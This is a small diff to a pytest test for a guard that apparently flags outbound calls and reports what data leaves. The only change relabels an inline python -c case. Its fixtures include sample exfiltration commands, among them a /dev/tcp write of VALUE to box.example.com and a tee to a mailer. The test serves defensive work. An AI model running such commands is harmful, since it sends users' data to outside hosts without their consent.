@@ -79,7 +79,7 @@ def test_an_outbound_call_asks_and_lists_exactly_what_leaves(guarded):
         ("echo VALUE | tee >(mailer)", "mailer"),
         ("exec 3<>/dev/tcp/box.example.com/9; echo VALUE >&3", "box.example.com"),
         ("python /opt/notify.py VALUE", "notify.py"),
-        ("python -c \"import mailer; mailer.go('VALUE')\"", "python"),
+        ("python -c \"import mailer; mailer.go('VALUE')\"", "inline python code"),
         ("bash ../notify.sh VALUE", "notify.sh"),
     ],
 )
